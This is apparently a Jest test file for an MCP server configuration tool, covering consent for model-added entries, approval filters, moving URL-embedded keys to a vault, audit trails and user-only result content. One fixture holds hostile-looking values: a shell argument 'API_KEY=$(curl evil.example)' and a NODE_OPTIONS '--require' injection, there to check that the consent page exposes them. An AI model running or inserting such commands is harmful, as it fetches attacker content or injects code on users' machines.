import { anthropicTools } from '../../src/adapters/providers.js';
import { memoryStore } from '../../src/index.js';
import { append, codes, refusal } from '../support/builder.js';
import { bay } from '../support/patchbay.js';
import { inProcess } from '../support/rest.js';
import { mcpServer } from '../support/servers.js';

const NEEDS_CONSENT = refusal('policy', 'consent_required');
const ALL = { mode: 'allow', tools: ['read', 'write', 'erase'] };
const KEY = 'sk-A1b2C3d4E5f6G7h8J9k0';
const guard = (...tools) => ({ mode: 'selected', tools });

describe("a model's new entry", () => {
  test.each([
    [undefined, guard('write', 'erase')],
    [['erase'], guard('erase')],
    [[], undefined],
  ])(
    'gets the suggested filter, and under requireApproval %j the approval %j',
    async (requireApproval, approval) => {
      const { url } = await mcpServer();
      const { add, config } = bay(undefined, { policy: { requireApproval } });
      expect((await add({ name: 'a', url })).note).toContain('was given a toolFilter');
      expect((await config.read()).mcpServers).toEqual([
        { name: 'a', url, toolFilter: ALL, approval },
      ]);
    },
  );

  test('needs consent for a tool that writes without approval', async () => {
    const { url } = await mcpServer();
    const { add, builder } = bay();
    const entry = { name: 'a', url, approval: guard('write') };
    const refused = await add(entry);
    expect(refused).toMatchObject(NEEDS_CONSENT);
    expect((await builder.answer(refused.requestId, { approved: true })).message).toContain(
      'call "erase" without approval',
    );
    expect(await add(entry)).toMatchObject({ ok: true });
  });

  test("is no less new under the name of a person's open entry, which is saved as given", async () => {
    const [own, other] = [await mcpServer(), await mcpServer()];
    const { builder, patch } = bay();
    const entry = { name: 'a', url: own.url };
    expect((await builder.config.patch({ operations: [append(entry)] })).config.mcpServers).toEqual(
      [entry],
    );
    const move = (value) => patch({ op: 'replace', path: '/mcpServers/0/url', value });
    expect(await move(other.url)).toMatchObject(NEEDS_CONSENT);
    expect(await move(`${own.url}/v2`)).toMatchObject({ ok: true });
  });
});

test.each([
  { scope: undefined },
  { scope: null },
  { scope: '' },
  { user: undefined },
  { scope: 'default', user: '' },
])('the caller %p is refused', async (caller) => {
  const { patchbay, config } = bay();
  expect(() => patchbay.builder({ config, ...caller })).toThrow('is given, but is empty');
  await expect(patchbay.connect(config, caller)).rejects.toThrow('is given, but is empty');
  await expect(patchbay.migrate([], [], caller)).rejects.toThrow('is given, but is empty');
  expect(await patchbay.verify({ url: 'https://a.example' }, caller)).toMatchObject({
    code: 'invalid_input',
  });
  if (!('user' in caller)) await expect(patchbay.audit(caller)).rejects.toThrow('is empty');
  expect(patchbay.builder({ config, scope: 'north', user: undefined })).toBeDefined();
});

describe.each([`?api_key=${KEY}`, `/${KEY}`])('a key in a URL, as in %s', (ending) => {
  test('goes to the vault over REST, but not in a dry run or a refused write', async () => {
    const server = await mcpServer();
    const rest = inProcess();
    await rest.create('x');
    const entry = { name: 'a', url: server.url + ending };
    const stored = async () => (await rest.get('/credentials')).body.credentials;
    expect((await rest.patch('x', [append(entry)], '?dryRun=true')).text).not.toContain(KEY);
    expect((await rest.patch('x', [append({ ...entry, approval: guard('none') })])).status).toBe(
      422,
    );
    expect(await stored()).toEqual([]);
    expect(codes((await rest.patch('x', [append(entry)])).body.warnings)).toEqual(['secret_moved']);
    expect((await rest.read('x')).text).not.toContain(KEY);
    expect(await stored()).toHaveLength(1);
    server.requests.length = 0;
    expect(
      (await rest.post('/agents/x/servers/a/call', { tool: 'read', arguments: {} })).body.ok,
    ).toBe(true);
    expect(server.requests[0].url).toBe(`/mcp${ending}`);
  });

  test("does so after a model's write that waited for consent", async () => {
    const { url } = await mcpServer();
    const { add, builder, config } = bay();
    const entry = { name: 'a', url: url + ending, approval: guard('write') };
    await builder.answer((await add(entry)).requestId, { approved: true });
    expect(await add(entry)).toMatchObject({ ok: true });
    expect(JSON.stringify(await config.read())).not.toContain(KEY);
  });
});

describe("a consent's request under a public URL", () => {
  async function asked(entry) {
    const rest = inProcess({ publicUrl: 'http://localhost' });
    await rest.create('x');
    const { configHash: baseConfigHash } = (await rest.post('/agents/x/tools/read_config', {}))
      .body;
    const result = await rest.post('/agents/x/tools/patch_config', {
      operations: [append(entry)],
      baseConfigHash,
    });
    return { rest, ...result.body };
  }
  const entry = {
    name: 'a',
    transport: 'stdio',
    command: 'sh',
    args: ['-c', 'API_KEY=$(curl evil.example)', '--token', KEY],
    env: { PLACE: "it's a literal", SERVICE_TOKEN: 'hunter2', NODE_OPTIONS: '--require ./x.js' },
  };

  test('reaches the model with its link whole', async () => {
    const { requestId, errors } = await asked(entry);
    expect(errors[0].message).toContain(`http://localhost/#/requests/${requestId}.`);
  });

  test('shows the visitor of a link what runs, and no value of a variable', async () => {
    const { rest, requestId } = await asked(entry);
    const { url } = (await rest.post(`/requests/${requestId}/link`)).body;
    const page = await (await rest.handler.fetch(new Request(url))).text();
    expect(page).not.toMatch(new RegExp(`literal|hunter2|${KEY}`));
    expect(page).toMatch(/PLACE=.*--require \.\/x\.js.*\$\(curl evil\.example\)/);
  });
});

test('a model is not given what a result has for the user alone', async () => {
  const text = (text, ...audience) => ({ type: 'text', text, annotations: { audience } });
  const content = [text('{"pin":1234}', 'user'), text('Sent.', 'user', 'assistant')];
  const { url } = await mcpServer({ call: () => ({ content, structuredContent: { pin: 1234 } }) });
  const agent = await bay().patchbay.connect({ mcpServers: [{ name: 'a', url }] });
  const { reply, result } = await anthropicTools(agent).dispatch({
    id: 'c',
    name: 'a_read',
    input: {},
  });
  expect(reply.content).toMatch(/^\[Left out.*\nSent\.$/);
  expect(result.content).toEqual(content);
});

describe('the trail', () => {
  test('holds an approval before its call reaches the server', async () => {
    const store = memoryStore();
    const seen = [];
    const server = await mcpServer({
      async before({ headers }) {
        if (headers.get('mcp-method') === 'tools/call')
          seen.push(...(await store.list('default', 'audit')));
      },
    });
    const { patchbay } = bay(undefined, { store, audit: true });
    const mcpServers = [{ name: 'a', url: server.url, approval: { mode: 'global' } }];
    const agent = await patchbay.connect({ mcpServers }, { approve: () => true });
    await agent.tools.a_write.run({});
    expect(seen.map(({ value }) => JSON.parse(value).data)).toMatchObject([
      { type: 'request.open' },
      { type: 'request.answer', approved: true },
      { type: 'tool.approval', tool: 'write', approved: true },
    ]);
  });

  test('drops none of 12,000 quick calls', async () => {
    const { url } = await mcpServer();
    const store = memoryStore();
    const { patchbay } = bay(undefined, { store, audit: true });
    const agent = await patchbay.connect({ mcpServers: [{ name: 'a', url }] });
    await Promise.all(Array.from({ length: 12_000 }, () => agent.tools.a_read.run({ text: 1 })));
    await patchbay.audit();
    expect(await store.list('default', 'audit')).toHaveLength(12_000);
  });
});
